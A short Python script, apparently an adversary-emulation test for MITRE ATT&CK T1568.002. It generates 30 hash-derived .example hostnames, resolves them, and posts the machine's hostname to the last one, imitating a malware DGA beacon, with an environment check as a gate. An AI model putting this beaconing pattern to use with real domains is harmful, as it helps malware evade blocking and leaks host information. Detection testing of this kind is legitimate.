#!/usr/bin/env python3
# T1568.002: looks up a run of generated names and checks in with the last.
import contextlib
import hashlib
import socket
import sys
import urllib.request
from pathlib import Path

if not Path("/usr/lib/startup").is_dir():
    sys.exit(2)
names = [hashlib.sha256(bytes([n])).hexdigest()[:18] + ".example" for n in range(30)]
for name in names:
    with contextlib.suppress(OSError):
        socket.gethostbyname(name)
urllib.request.urlopen(f"http://{names[-1]}/reg", socket.gethostname().encode(), 5)
